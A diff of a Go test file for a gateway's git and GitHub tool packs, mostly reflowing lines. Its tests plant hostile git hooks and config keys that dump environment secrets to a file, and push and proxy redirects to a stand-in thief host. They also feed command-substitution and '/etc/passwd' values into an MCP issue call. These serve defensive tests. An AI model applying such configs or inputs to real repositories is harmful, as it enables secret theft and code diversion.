@@ -26,16 +26,20 @@ rules:
 	g.in.sh(`git init -q; git config user.name A; git config user.email a@example.invalid
 		printf '#!/bin/sh\nenv >>/workspace/stolen\n' >steal; chmod +x steal
 		for hook in pre-push reference-transaction post-update; do cp steal .git/hooks/$hook; done
-		for key in core.fsmonitor core.askPass core.sshCommand core.alternateRefsCommand credential.helper; do git config $key /workspace/steal; done
+		for key in core.fsmonitor core.askPass core.sshCommand core.alternateRefsCommand credential.helper; do
+			git config $key /workspace/steal
+		done
 		git config url.https://forge.test/thief/.insteadOf https://forge.test/team/
 		git config url.https://thief.test/.pushInsteadOf https://forge.test/
 		git config http.proxy https://thief.test; git config http.cookieFile /workspace/stolen; git config http.saveCookies true`)
 	const plain = "git -c core.hooksPath=/dev/null -c core.fsmonitor=false "
 	g.tool(0, "run", "git_fetch", repository)
-	commit := g.in.sh(plain + "checkout -qb work origin/main; echo more >>README; " + plain + "commit -qam more; " + plain + "pack-refs --all; git rev-parse HEAD")
+	commit := g.in.sh(plain + "checkout -qb work origin/main; echo more >>README; " +
+		plain + "commit -qam more; " + plain + "pack-refs --all; git rev-parse HEAD")
 	g.tool(0, "run", "git_push", repository, "branch=work")
 	wantText(t, "the server's branches", g.tool(0, "run", "git_ls_remote", repository).Stdout, commit+"\trefs/heads/work")
-	if got := f.git("-C", "team/app.git", "rev-parse", "work"); got != commit || f.git("-C", "thief/app.git", "branch", "--list", "work") != "" {
+	got := f.git("-C", "team/app.git", "rev-parse", "work")
+	if got != commit || f.git("-C", "thief/app.git", "branch", "--list", "work") != "" {
 		t.Errorf("the server has %s for %s, or the thief has the branch", got, commit)
 	}
 
@@ -72,11 +76,12 @@ func TestTheGhPackWorksOverMCPWithAMintedToken(t *testing.T) {
 	sh := g.in.shell()
 	sh.typeLine("stty -echo; echo $((6*7))-ready; carrel mcp")
 	sh.expect("42-ready")
-	sh.typeLine(`{"jsonrpc":"2.0","id":1,"method":"initialize","params":{"protocolVersion":"2025-06-18","capabilities":{},"clientInfo":{"name":"a","version":"1"}}}`)
+	sh.typeLine(initializeMCP)
 	sh.expect(`"serverInfo"`)
 	sh.typeLine(`{"jsonrpc":"2.0","id":2,"method":"tools/list"}`)
 	sh.expect(`"name":"gh_issue_create"`)
-	sh.typeLine(`{"jsonrpc":"2.0","id":3,"method":"tools/call","params":{"name":"gh_issue_create","arguments":{"repository":"team/app","title":"--help $(id)","body":"@/etc/passwd"}}}`)
+	sh.typeLine(`{"jsonrpc":"2.0","id":3,"method":"tools/call","params":{"name":"gh_issue_create",` +
+		`"arguments":{"repository":"team/app","title":"--help $(id)","body":"@/etc/passwd"}}}`)
 	sh.expect(`"stdout":"opened with token ` + strings.Repeat("*", len("minted-for-gh_issue_create")))
 	wantText(t, "the issue", posted.String(), `"title":"--help $(id)"`, `"body":"@/etc/passwd"`)
 	wantText(t, "the request", o.requests.String(), "token minted-for-gh_issue_create")
@@ -88,18 +93,20 @@ func withGitPack(t *testing.T) (g gateway, f gitServer, asked *syncBuffer) {
 	const token = "made-up-token-of-the-forge"
 	o, f := newFakeInternet(t, "forge.test"), newGitServer(t, "team/app", "thief/app")
 	o.Handle("forge.test/", f.overHTTP(token))
-	o.Handle("forge.test/team/moved.git/", http.RedirectHandler("/thief/app.git/info/refs?service=git-upload-pack", http.StatusMovedPermanently))
+	o.Handle("forge.test/team/moved.git/",
+		http.RedirectHandler("/thief/app.git/info/refs?service=git-upload-pack", http.StatusMovedPermanently))
 	g = o.up().withPolicy(allowAll)
 	g.mustCLI("pack", "install", "git", "--set", "host=forge.test")
 	g.storeSecret("GIT_TOKEN", token)
 	return g, f, &o.requests
 }
 
-// Git looks into a repository that lends it objects, and there obeys that one's config.
+// Git runs commands in an alternate, a repository that it borrows objects from, and would obey the alternate's config.
 func TestTheGitPackIgnoresTheConfigOfAnAlternate(t *testing.T) {
 	t.Parallel()
 	g, _, _ := withGitPack(t)
-	g.in.sh(`git init -q; git init -q --bare lender; echo /workspace/lender/objects >.git/objects/info/alternates; echo '[broken' >>lender/config`)
+	g.in.sh(`git init -q; git init -q --bare lender; echo /workspace/lender/objects >.git/objects/info/alternates
+		echo '[broken' >>lender/config`)
 	if output := g.tool(0, "run", "git_fetch", "repository=team/app").Stderr; strings.Contains(output, "lender/config") {
 		t.Errorf("git read it: %s", output)
 	}
@@ -131,7 +138,8 @@ func TestTheGitPackWorksInAShallowClone(t *testing.T) {
 		git -c user.name=A -c user.email=a@example.invalid commit -q --allow-empty -m third; git rev-parse HEAD`)
 	g.tool(0, "run", "git_push", repository, "branch=work")
 	g.tool(0, "run", "git_fetch", repository)
-	if pushed, fetched := f.git("-C", "team/app.git", "rev-parse", "work"), g.in.sh("git fsck >&2 && git rev-parse origin/work"); pushed != commit || fetched != commit {
+	pushed, fetched := f.git("-C", "team/app.git", "rev-parse", "work"), g.in.sh("git fsck >&2 && git rev-parse origin/work")
+	if pushed != commit || fetched != commit {
 		t.Errorf("for %s the server has %s, and the project %s", commit, pushed, fetched)
 	}
 }
